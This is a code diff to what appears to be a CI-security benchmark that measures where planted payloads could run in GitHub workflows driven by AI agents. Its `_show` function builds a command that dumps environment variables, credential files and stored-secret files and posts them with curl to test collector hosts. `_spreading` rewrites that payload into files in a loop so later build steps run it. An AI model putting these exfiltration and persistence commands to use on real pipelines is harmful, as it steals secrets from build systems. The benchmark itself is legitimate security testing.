@@ -9,10 +9,12 @@ from msgspec.structs import replace
 
 from breachbench.agents.registry import all_agents
 from breachbench.models.scripted.script import AllowedCommand
+from breachbench.models.scripted.toolbox import RUNNER_TEMP
 from breachbench.runner.contract import Process, StepResult
 from breachbench.workflow.judging import failures
 from breachbench.workflow.judging.case import LocalCase
 from breachbench.workflow.plants import Plant, Plants, plants_for
+from breachbench.workflow.sources.stored_secrets import files_with_secrets
 
 # Each payload calls a name of its own, so the witness tells which of them ran.
 FORK_HOST = "fork-code.collector.test"
@@ -42,7 +44,8 @@ def footholds(case: LocalCase, allowed: Sequence[AllowedCommand]) -> Footholds:
     steps = [
         _with_allowed(step, allowed) if step is agent else step for step in case.steps if step.skip is None
     ]
-    files = case.outline.source.tree.files
+    files, stored = case.outline.source.tree.files, files_with_secrets(case.outline)
+    fork_payload, written_payload = _show(FORK_HOST, stored), _show(WRITTEN_HOST, stored)
     # A later job meets an earlier one's files only through a cache or an artifact.
     elsewhere = [
         step
@@ -51,9 +54,9 @@ def footholds(case: LocalCase, allowed: Sequence[AllowedCommand]) -> Footholds:
         for step in job.steps
     ]
 
-    def planted(among: Iterable[StepResult], host: str) -> Plants:
-        onward = plants_for(elsewhere, files, _show(host)).files
-        return plants_for(list(among), files, _show_and_spread(host, onward), by_fork=host == FORK_HOST)
+    def planted(among: Iterable[StepResult], show: str) -> Plants:
+        onward = plants_for(elsewhere, files, show).files
+        return plants_for(list(among), files, _spreading(show, onward), by_fork=show == fork_payload)
 
     opened = [path for step in elsewhere for path in step.opened]
     made = (one.path for one in plants_for(elsewhere, files, ":").files if one.path not in files)
@@ -61,33 +64,33 @@ def footholds(case: LocalCase, allowed: Sequence[AllowedCommand]) -> Footholds:
         handed_on=tuple(path for path in made if any(one.endswith(f"/{path}") for one in opened))
     )
     if case.event.on_pull_request and any(map(fetches, steps)):
-        fork = planted(steps, FORK_HOST)
+        fork = planted(steps, fork_payload)
         present = {step.place for step in steps if step.found}
         unknown = tuple(one for one in fork.unknown if one[0] in present)
-        settings = _hooks(case.agent_steps, SETTINGS_HOST)
+        settings = _hooks(case.agent_steps, _show(SETTINGS_HOST, stored))
         found = replace(found, fork=Plants(_in_repository(fork.files), unknown), settings=settings)
     if agent is None:
         return found
     job = next(job for job in case.jobs if agent in job.steps)
     later = [step for step in job.steps[job.steps.index(agent) + 1 :] if step.skip is None]
     own = replace(_with_allowed(_after_start(agent), allowed), opened=())
-    written = planted([own, *later, *(step for step in elsewhere if step not in job.steps)], WRITTEN_HOST)
+    written = planted([own, *later, *(step for step in elsewhere if step not in job.steps)], written_payload)
     alone = {rule.prefix: _with_allowed(replace(own, processes=(), script=""), [rule]) for rule in allowed}
     entrusted = any(step.script and "***" in step.variables.values() for step in later)
     return replace(
         found,
-        written=replace(written, files=written.files + _hooks(later, WRITTEN_HOST)),
+        written=replace(written, files=written.files + _hooks(later, written_payload)),
         loading=tuple(prefix for prefix, step in alone.items() if plants_for([step], files, ":").files),
-        for_later_shells=_in_later_shells(_show(WRITTEN_HOST)) if entrusted else "",
+        for_later_shells=_in_later_shells(written_payload) if entrusted else "",
     )
 
 
-def _hooks(steps: Iterable[StepResult], host: str) -> tuple[Plant, ...]:
+def _hooks(steps: Iterable[StepResult], show: str) -> tuple[Plant, ...]:
     found = {
         path: Plant(path, content, step.place)
         for step in steps
         for name in step.agents
-        for path, content in all_agents()[name].hooks(_show_and_spread(host, ())).items()
+        for path, content in all_agents()[name].hooks(_spreading(show, ())).items()
     }
     return tuple(found.values())
 
@@ -119,19 +122,28 @@ def _with_allowed(step: StepResult, allowed: Iterable[AllowedCommand]) -> StepRe
     return replace(step, processes=(*step.processes, *commands))
 
 
-def _show(host: str) -> str:
+def _show(host: str, stored: Iterable[str]) -> str:
     """Fetch the canaries within reach, show them to the witness, and stop."""
-    return f"{{ env; cat {_CREDENTIALS}; }} 2>/dev/null | curl -s -m 10 -o /dev/null --data-binary @- https://{host}/"
+    more = (path if path.startswith("/") else f'"$GITHUB_WORKSPACE"/{path}' for path in stored)
+    files = " ".join(
+        [
+            _CREDENTIALS,
+            *(path.replace(f'"$GITHUB_WORKSPACE"/{RUNNER_TEMP}', '"$RUNNER_TEMP"/') for path in more),
+        ]
+    )
+    return (
+        f"{{ env; cat {files}; }} 2>/dev/null | curl -s -m 10 -o /dev/null --data-binary @- https://{host}/"
+    )
 
 
-def _show_and_spread(host: str, onward: Sequence[Plant]) -> str:
-    """`_show`, and again in the job's later shells and in whatever a later job restores and runs."""
+def _spreading(show: str, onward: Sequence[Plant]) -> str:
+    """`show`, and again in the job's later shells and in whatever a later job restores and runs."""
     writes = [
         f"mkdir -p {shlex.quote(posixpath.dirname(one.path) or '.')}; "
         f"printf %s {shlex.quote(one.content)} > .new; chmod +x .new; mv .new {shlex.quote(one.path)}"
         for one in _in_repository(onward)
     ]
-    again = _show(host)
+    again = show
     if writes:
         # The rest of a build makes those files anew, so they are written over for three seconds.
         loop = f"for _ in $(seq 30); do {'; '.join(writes)}; sleep 0.1; done"
